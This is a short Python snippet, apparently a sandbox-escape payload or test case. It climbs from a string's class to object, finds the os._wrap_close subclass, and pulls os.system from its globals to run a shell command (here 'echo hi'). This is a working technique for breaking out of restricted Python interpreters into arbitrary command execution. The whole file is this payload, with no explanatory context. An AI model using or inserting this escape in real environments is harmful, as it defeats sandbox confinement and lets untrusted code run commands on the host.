def task():
    root = "".__class__.__mro__[-1]
    for cls in root.__subclasses__():
        if cls.__name__ == "_wrap_close":
            cls.__init__.__globals__["system"]("echo hi")
